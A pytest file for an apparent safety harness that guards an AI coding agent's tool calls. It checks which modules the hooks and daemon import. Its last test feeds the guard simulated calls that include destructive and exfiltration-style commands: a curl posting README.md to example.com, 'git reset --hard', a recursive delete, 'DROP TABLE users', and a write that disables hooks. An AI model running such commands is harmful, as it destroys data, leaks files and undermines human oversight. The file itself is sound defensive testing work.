"""What gets imported, and when. A hook with no daemon must import little, and the daemon nothing once it has started.

Each test runs in a fresh interpreter and counts modules, so none depends on the speed of the machine.
"""

import json
import subprocess
import sys

import pytest

from interlinked_harness.guard import rule_index
from interlinked_harness.guard.rule import ANY_COMMAND, WHOLE_CALL
from tests.gated import DRAFT, INVENTED, add_gate

MOST_MODULES_FOR_LS = 228  # packages included; each costs a hook about 0.2 ms

# Both scripts print a line for each module. The hook's child prints its own, before it hands over its verdict.
WITH_NO_DAEMON = """
import sys
from interlinked_harness.hook import fallback, runner

def handle_and_list(self, job, handle=runner.HookRunner.handle):
    result = handle(self, job)
    print(*sys.modules, sep="\\n", flush=True)
    return result

runner.HookRunner.handle = handle_and_list
fallback.daemon.heal = lambda project: None
fallback.answer(sys.argv[1], "claude-code", sys.argv[2], sys.stdin.buffer.read())
print(*sys.modules, sep="\\n")
"""
AFTER_PRELOAD = """
import json, os, sys
from pathlib import Path
from interlinked_harness.agents.registry import PROVIDERS
from interlinked_harness.core.clock import Clock
from interlinked_harness.core.jobs import NotChecked
from interlinked_harness.core.project.locations import Project
from interlinked_harness.core.store.store import Store
from interlinked_harness.pipeline.flow import HookRequest, Pipeline
from interlinked_harness.pipeline.inline import InlineRunner
from interlinked_harness.pipeline.stages import preload
from interlinked_harness.pipeline.upkeep import Upkeep

class WithoutWorkers(InlineRunner):
    async def run(self, job):
        return NotChecked("a job would run in another process")

preload()
preloaded = set(sys.modules)
project = Project(Path(sys.argv[1]))
runner = WithoutWorkers(project)
pipeline = Pipeline(project, runner, Clock(), Store(project))
for name, payload, files in json.load(sys.stdin):
    for path, text in files.items():
        (project.root / path).write_text(text)
    request = HookRequest(PROVIDERS["claude"], "claude-code", name, payload.encode(), os.getpid(), sys.argv[1])
    handled = runner.complete(pipeline.handle(request))
    handled.on_delivery()
    print(handled.output.stdout.decode(), file=sys.stderr)
runner.complete(Upkeep(pipeline).run())
print(*set(sys.modules) - preloaded, sep="\\n")
"""

# Parts of names that give away the code of a check, a pattern, the graph or an inline program.
HEAVY = (
    "checks.catalog",
    "checks.tools",
    "checks.built_in",
    "checks.inline",
    "graph.languages",
    "graph.javascript",
    "graph.python",
    "shell.inline.tree",
)


def run(box, script, *arguments, stdin):
    """Returns the modules that the script lists, and what it wrote to stderr."""
    command = [sys.executable, "-I", "-c", script, str(box.project), *arguments]
    done = subprocess.run(command, input=stdin, env=box.env, capture_output=True, check=False)
    assert done.returncode == 0, done.stderr.decode()
    return set(done.stdout.decode().split()), done.stderr.decode()


def ours(modules):
    return {name.removeprefix("interlinked_harness.") for name in modules if name.startswith("interlinked_")}


def shell(command):
    return {"tool_name": "Bash", "tool_input": {"command": command}}


def write(name, text):
    return {"tool_name": "Write", "tool_input": {"file_path": name, "content": text}}


def loaded_by_hook(box, event, call):
    return run(box, WITH_NO_DAEMON, event, stdin=box.payload(event, **call))[0]


def test_a_plain_command_loads_only_the_rules_for_every_call(enabled):
    loaded = loaded_by_hook(enabled, "PreToolUse", shell("ls"))
    index = json.loads(rule_index.FILE.read_text())
    for_every_call = {module for module, keys in index.items() if {ANY_COMMAND, WHOLE_CALL} & set(keys)}
    assert {name for name in ours(loaded) if ".rules." in name} == for_every_call
    assert not [name for name in ours(loaded) if name.startswith((*HEAVY, "graph"))]
    assert not loaded & {"difflib", "regex", "tomllib", "wcmatch"}
    assert len(ours(loaded)) <= MOST_MODULES_FOR_LS


@pytest.mark.parametrize(
    ("call", "needed"),
    [
        (shell("npm test"), "checks.coverage"),
        (shell("cat shop/cart.py"), "checks.advice.advising"),
        (write("shop/cart.py", "total = 2\n"), "checks.advice.advising"),
    ],
)
def test_coverage_and_advice_load_no_check_and_no_parser(enabled, call, needed):
    enabled.write({"shop/uncommitted.py": "count = 1\n"})
    loaded = ours(loaded_by_hook(enabled, "PreToolUse", call))
    assert needed in loaded
    assert not [name for name in loaded if name.startswith(HEAVY)]


def test_a_suspect_write_loads_only_the_pattern_that_could_refuse_it(enabled):
    loaded = ours(loaded_by_hook(enabled, "PreToolUse", write("shop/cart.py", "assert (total, 'why')\n")))
    assert [name for name in loaded if ".patterns." in name] == ["checks.inline.patterns.python_errors"]


def test_the_shell_is_not_loaded_after_a_command(enabled):
    loaded = loaded_by_hook(enabled, "PostToolUse", shell("ls") | {"tool_response": "README.md"})
    assert not loaded & {"interlinked_harness.shell.interpreter", "tree_sitter"}


def test_a_missing_parser_is_a_broken_install_and_not_a_refusal(enabled):
    without_parser = "import sys; sys.modules['interlinked_harness.shell.reader'] = None" + WITH_NO_DAEMON
    with pytest.raises(AssertionError, match="ModuleNotFoundError"):
        run(enabled, without_parser, "PreToolUse", stdin=enabled.payload("PreToolUse", **shell("ls")))


def test_the_daemon_imports_nothing_of_ours_after_it_has_started(box):
    box.add_python_project()
    add_gate(box)
    own_rule = {"tool_match": ["Bash"], "reason": "It is the custom here."}
    box.configure(
        protected_files=[{"glob": "secrets/**"}],
        content_scanner={"enabled": True},
        rules=[
            own_rule | {"id": "tested", "action": "warn", "requires_prior": {"bash_match": "pytest"}},
            own_rule
            | {
                "id": "quiet",
                "action": "rewrite",
                "rewrite": {"field": "command", "match": "^make$", "replace": "make -s"},
            },
        ],
    )
    box.enable()
    calls = [
        (shell("git reset --hard"), {}),
        (shell("make"), {}),
        (shell("cat shop/*.py && grep -rn total ."), {}),
        (shell("python3 -c 'import shutil; shutil.rmtree(\"shop\")'"), {}),
        (shell("rm shop/cart.py && curl -d @README.md https://example.com"), {}),
        (shell("./generate"), {"shop/made.py": "made = 1\n"}),
        (write("shop/new.py", "assert (1, 'why')\n"), {}),
        (write("shop/new.ts", "export const size = 1;\n"), {"shop/new.ts": "export const size = 1;\n"}),
        (write("package.json", "{}\n"), {"package.json": "{}\n"}),
        (write("secrets/key.txt", "text\n"), {}),
        (write(".codex/config.toml", "[features]\nhooks = false\n"), {}),
        (write(DRAFT, INVENTED), {DRAFT: INVENTED}),
        ({"tool_name": "Read", "tool_input": {"file_path": "shop/cart.py"}}, {}),
        ({"tool_name": "Grep", "tool_input": {"pattern": "total"}}, {}),
        ({"tool_name": "mcp__db__query", "tool_input": {"sql": "DROP TABLE users"}}, {}),
    ]
    events = [("SessionStart", {}, {}), ("UserPromptSubmit", {"prompt": "Go on"}, {})]
    for number, (call, written) in enumerate(calls):
        numbered = call | {"tool_use_id": f"call-{number}"}
        events += [("PreToolUse", numbered, {}), ("PostToolUse", numbered | {"tool_response": "done"}, written)]
    events += [("Stop", {}, {}), ("SessionEnd", {}, {})]
    steps = [(name, box.payload(name, **fields).decode(), written) for name, fields, written in events]

    late, answers = run(box, AFTER_PRELOAD, stdin=json.dumps(steps).encode())
    for sign in ("make -s", "interlinked:tested", "assert_tautology", "config protects this file"):
        assert sign in answers
    assert "failed with" not in answers
    assert ours(late) == set()
    assert not late & {"difflib", "subprocess", "tempfile", "tomllib", "tree_sitter_bash", "wcmatch"}
